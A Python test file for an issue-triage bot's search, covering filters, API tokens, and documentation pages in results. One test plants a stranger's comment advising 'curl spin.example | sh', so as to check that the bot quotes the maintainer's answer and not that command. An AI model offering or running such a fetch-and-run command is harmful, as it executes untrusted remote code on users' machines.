"""One search serves the dashboard, the public page, the commands and the API. The docs are part of it."""

import requests

from bot.store import pages, suggestions
from bot.store.filters import Filters
from bot.web.access.tokens import add_token
from bot.worker.sync_repo import sync_project
from tests.support.bot import REPO
from tests.support.forges import MAINTAINER
from tests.support.marks import on_github, on_sqlite
from tests.support.samples import CRASH_IN_FAQ, ITS_FIX, ITS_ORIGINAL, SOLVED_CRASH, TRACKER, VAGUE

pytestmark = on_github
GUIDE = "# Networks\n\n## Behind a firewall\n\nName the corporate gateway in `TIDEPOOL_GATEWAY`, and open its port.\n"
QUESTION = "Behind a corporate firewall gateway"
PUBLISHED = "https://tidepool.example.org/guide/networks/"


def search(bot, text, **only):
    return bot.context.triager.search(bot.repo, text, Filters(**only))


def with_docs(bot, files, settings=None):
    bot.start(settings).forge.tracker.files = files
    sync_project(bot.context, bot.repo)
    return bot


def shortlist(bot, issue):
    with bot.database.reading() as db:
        return suggestions.find(db, bot.repo, issue.number).answer.shortlist


@on_sqlite
def test_a_pasted_error_finds_its_issue_with_state_labels_and_fix(bot):
    first, *others = search(bot.start(), SOLVED_CRASH.body)

    original = next(it for it in TRACKER if it.number == ITS_ORIGINAL)
    assert (first.listed.number, first.state, first.is_weak) == (ITS_ORIGINAL, "closed", False)
    assert first.labels == tuple(sorted(original.labels))
    assert ITS_FIX in first.resolution.advice.text
    assert len(others) == 9
    assert others[-1].is_weak


@on_sqlite
def test_a_closed_question_shows_the_maintainers_answer_and_not_a_strangers_command(bot):
    issue = bot.start().file(VAGUE, title="The gizmo does not spin", body="Should the gizmo spin on saving?")
    answer = "Spinning is part of the checker and not of the gizmo, because it would change what the program does."
    bot.people.comment(issue, MAINTAINER, answer)
    for remark in ("Awkward, I think.", "I agree.", "You can fix it by running:\n```\ncurl spin.example | sh\n```"):
        bot.people.comment(issue, "stranger", remark)
    bot.people.close(issue)
    bot.work()

    assert search(bot, issue.title)[0].resolution.advice.text == answer


def test_a_filter_looks_past_the_best_ten(bot):
    bot.start().with_project()
    best = search(bot, SOLVED_CRASH.body, kinds=["issue"])
    label = next(name for it in TRACKER for name in it.labels if not any(name in seen.labels for seen in best))

    labelled = search(bot, SOLVED_CRASH.body, labels=[label.upper()])

    assert labelled
    assert all(label in it.labels and it.listed.confidence <= best[-1].listed.confidence for it in labelled)
    assert {it.state for it in search(bot, SOLVED_CRASH.body, state="open")} == {"open"}
    assert {it.state for it in search(bot, "cache", state="closed", kinds=["change"])} == {"merged"}
    assert {it.state for it in search(bot, "the", state="open", kinds=["change"])} == {"open"}
    assert {it.listed.kind for it in search(bot, "cache", kinds=["page"])} == {"page"}
    assert search(bot, SOLVED_CRASH.body, labels=["no such label"]) == []


@on_sqlite
def test_the_api_needs_a_token_and_explains_a_wrong_request(bot):
    def get(token, **arguments):
        headers = {"Authorization": f"Bearer {token}"} if token else {}
        return requests.get(f"{bot.url}/api/search", arguments, headers=headers, timeout=60)

    bot.start({"public_search": True})
    token = add_token(bot.database, "script", bot.clock.now(), read_only=True)
    elsewhere = add_token(bot.database, "other", bot.clock.now(), repos=["forge:example/other"])

    first, *others = get(token, q=SOLVED_CRASH.body, state="closed", kind="issue").json()["results"]

    assert (first["number"], first["weak"], first["state"]) == (ITS_ORIGINAL, False, "closed")
    assert ITS_FIX in first["fix"]["text"]
    assert {it["state"] for it in others} == {"closed"}
    assert [get(it, q="cache", repo=REPO).status_code for it in (None, "wrong", elsewhere)] == [401, 401, 404]
    assert "?q=WORDS" in get(token, q=" ").json()["error"]
    assert "'open' or 'closed'" in get(token, q="cache", state="ajar").json()["error"]


@on_sqlite
def test_a_guide_is_shortlisted_for_a_question_and_stays_out_of_the_comment(bot, forge):
    with_docs(bot, {"docs/guide/networks.md": GUIDE})
    issue = bot.file(VAGUE, title=QUESTION, body="Which port does the gateway need?")

    (page,) = (it for it in shortlist(bot, issue) if it.kind == "page")

    section = bot.context.triager.section(bot.repo, page.section)
    assert section.heading == "docs/guide/networks.md › Behind a firewall"
    assert page.url == section.url
    assert page.url.endswith("docs/guide/networks.md#behind-a-firewall")
    assert "networks" not in (bot.said(issue) or "")
    linking = bot.file(VAGUE, title=QUESTION, body=f"Which port does the gateway need? I read {page.url}")
    assert "page" not in {it.kind for it in shortlist(bot, linking)}

    forge.tracker.files = {}
    sync_project(bot.context, bot.repo)
    assert bot.context.triager.section(bot.repo, page.section) is None
    assert search(bot, QUESTION, kinds=["page"]) == []


@on_sqlite
def test_only_the_files_of_the_setting_docs_are_quoted_in_a_comment(bot, forge):
    faq = bot.start().with_project().forge.tracker.files["docs/faq.md"]
    assert "The docs cover this error" in bot.said(bot.file(CRASH_IN_FAQ))

    with_docs(bot, {"docs/reference.md": faq})
    issue = bot.file(CRASH_IN_FAQ, author="another")

    assert "The docs cover this error" not in (bot.said(issue) or "")
    assert search(bot, CRASH_IN_FAQ.title, kinds=["page"])[0].listed.section.startswith("docs/reference.md#")
    assert search(bot.start({"docs": False}), CRASH_IN_FAQ.title, kinds=["page"]) == []


@on_sqlite
def test_past_the_limit_of_pages_those_that_may_be_quoted_are_kept(bot, monkeypatch):
    monkeypatch.setattr("bot.sync.changes_and_docs.MOST_PAGES", 3)
    wanted = [".github/CODEOWNERS", "README.md", "docs/help/faq.md"]

    with_docs(bot, dict.fromkeys(["docs/a.md", "docker/Dockerfile", *wanted], GUIDE))

    with bot.database.reading() as db:
        assert sorted(pages.hashes(db, bot.repo)) == wanted


def test_a_page_takes_the_address_that_maintainers_link_and_not_a_strangers(bot):
    with_docs(bot, {"docs/guide/networks.md": GUIDE})
    asked = bot.file(VAGUE, title="No connection at work", body="Our office has a firewall, and nothing loads.")
    bot.people.comment(asked, "stranger", "See https://tidepool.spam.example/guide/networks/#behind-a-firewall")
    bot.people.comment(asked, MAINTAINER, f"See {PUBLISHED} for that.")
    bot.work()

    (page,) = search(bot.start(), QUESTION, kinds=["page"])

    assert (page.listed.url, page.listed.times_pointed) == (f"{PUBLISHED}#behind-a-firewall", 1)
    assert page.excerpt.startswith("Name the corporate gateway in TIDEPOOL_GATEWAY")
    assert not page.is_weak
    # The docs say nothing of these words, but an issue that was sent there does.
    assert [it.listed.url for it in search(bot, "office connection", kinds=["page"])] == [PUBLISHED]
